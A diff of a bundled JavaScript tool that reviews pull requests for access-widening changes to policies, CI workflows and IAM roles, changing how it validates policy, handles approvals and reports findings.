+        const ofTeam = [
+            ...comparePolicies(base.ownPolicy, head.ownPolicy, yardstick),
+            ...compareGates(base.ciWorkflows, head.ciWorkflows),
+            ...(await compareIam(context, [base.tree, head.tree], base.ownPolicy.roles, roles)),
+        ];
+        return [
+            ...mergeByCause('', unexcused(session, ofTeam)),
+            ...compareWorkspaces(base.workspaces, head.workspaces, session),
+        ].sort(byImportance);
     }
 }
 
@@ -65440,10 +66412,9 @@ function compareUnanalysed(before, after) {
 
 
 
-function sourceLinesOf({ workspaces, prose, ciWorkflows }) {
+function sourceLinesOf({ workspaces, tree }) {
     const files = new Map(workspaces.flatMap((workspace) => workspace.files).map((file) => [file.source.path, file]));
-    const others = new Map([...prose, ...ciWorkflows].map(({ path, text }) => [path, text]));
-    const text = (path) => files.get(path)?.source.text ?? others.get(path) ?? '';
+    const text = (path) => tree.loadedText(path);
     const masked = memoize((path) => {
         const file = files.get(path);
         const units = text(path).split('');
@@ -65493,9 +66464,7 @@ async function reviewTestMerge(judge, { tip, base, head, known }, fetchMerge) {
         return { changes: rows.map((row) => ({ ...row, onceMerged: true })), commits: null };
     }
     const [before, after] = await judge.readBoth(merge);
-    const changes = judge
-        .compare(before, after, new Ledger(), [known])
-        .filter(({ direction }) => direction !== 'narrower');
+    const changes = (await judge.compare(before, after, new Ledger(), [known])).filter(({ direction }) => direction !== 'narrower');
     const context = 'This arises only together with newer changes on the base branch.';
     return { changes: changes.map((change) => ({ ...change, context, onceMerged: true })), commits: merge.commits };
 }
@@ -65513,13 +66482,19 @@ async function reviewTestMerge(judge, { tip, base, head, known }, fetchMerge) {
 
 
 
+
+
 async function review(input) {
-    const policy = await readValidPolicy(input.tip);
-    const judge = new Judge(policy);
+    const policy = await readPolicy(input.tip);
+    const judge = new Judge(policy, input);
     const [base, head] = await judge.readBoth(input);
+    const isRepair = head.ownPolicy.mistakes.length === 0 && head.ownPolicy.content !== base.ownPolicy.content;
+    if (policy.mistakes.length > 0 && !isRepair)
+        throw mistakesError(policy, "The base branch's policy file is invalid. Only a change that repairs it can be judged.");
     const known = new Ledger();
-    const changes = judge.compare(base, head, known);
-    const findings = await findFindings(judge, head, base);
+    const changes = await judge.compare(base, head, known);
+    const findingsIf = (isApproved) => findFindings(judge, head, base, policyInForce(policy, base.ownPolicy, head.ownPolicy, isApproved));
+    const found = await findingsIf(false);
     const notAnalysed = compareUnanalysed(base.workspaces, head.workspaces);
     const combined = input.testMerge && (await reviewTestMerge(judge, { tip: input.tip, base, head, known }, input.testMerge));
     const filesRead = unique([...base.filesRead, ...head.filesRead]).sort();
@@ -65531,23 +66506,22 @@ async function review(input) {
             mode: 'review',
             engines: policy.engines,
             failOn: strictest(policy.failOn, input.failOn),
-            relevant: isTouched || all.length + notAnalysed.length > 0 || findings.some(({ introduced }) => introduced),
+            relevant: isTouched || all.length + notAnalysed.length > 0 || found.findings.some(({ introduced }) => introduced),
             commits: { ...input.commits, testMerge: combined?.commits ?? null },
             changes: all,
             notAnalysed,
             filesRead,
         });
     };
-    let report = reportOf({ changes, findings, approvals: [] });
+    let report = reportOf({ ...found, changes, approvals: [] });
     const approved = report.blocked ? ((await input.approvals?.(policy)) ?? []) : [];
     if (approved.length > 0) {
         const coverage = await coverageOf(judge, approved);
         const approvals = approved.map(({ approval }) => approval);
-        report = reportOf({
-            changes: splitByApproval(judge, base, head, coverage),
-            findings: markApproved(findings, coverage),
-            approvals,
-        });
+        const split = await splitByApproval(judge, base, head, coverage);
+        const ofPolicy = split.filter(({ capability, direction }) => capability === 'policy' && direction !== 'narrower');
+        const { findings, waived } = ofPolicy.length > 0 && ofPolicy.every((change) => change.approved) ? await findingsIf(true) : found;
+        report = reportOf({ changes: split, findings: markApproved(findings, coverage), waived, approvals });
     }
     return { report, policy, source: sourceLinesOf(head) };
 }
@@ -65665,10 +66639,12 @@ class Approvers {
             return selfApproval;
         if (owner.type === 'User' && isSame(owner.login, author))
             return true;
-        if (approvers)
-            return isSame(only(approvers), author);
+        if (approvers && !isSame(only(approvers), author))
+            return false;
         if ((await this.#permissionOf(author)) !== 'admin')
             return false;
+        if (approvers)
+            return true;
         const writers = await this.api
             .read('/collaborators', { permission: 'push', per_page: 2 })
             .catch(ifRefused([]));
@@ -65803,7 +66779,7 @@ async function onPush(job) {
 async function onWholeRepository(job) {
     const { remote, settings } = job;
     const tree = await remote.tree(github_context.sha);
-    const judge = new Judge(await readValidPolicy(tree));
+    const judge = new Judge(await readPolicy(tree));
     const report = await check_check(judge, await judge.read(tree), github_context.sha, strictest(judge.policy.failOn, settings.failOn));
     await writeJobOutput(signed(report, job, github_context.payload.sender?.login), {
         urlOf: lineUrls(settings.repositoryUrl, report.commits),
@@ -65861,7 +66837,7 @@ function notesOfChange(change, report, diff) {
         ...[change.location, ...change.otherLocations].map((location) => [location, whole]),
         ...others.map((example) => [
             example.location,
-            `**This widens access${change.agent === null ? '' : ` for ${phrases_subjectOf(change)}`}.** For example, ${shown(example)}`,
+            `**This widens access${change.agent === null ? '' : ` for ${subjectOf(change)}`}.** For example, ${shown(example)}`,
         ]),
     ];
     const notes = places.flatMap(([location, text]) => [diff(location) ?? []].flat().map((at) => ({ at, text, topic: change.capability, approved: change.approved })));
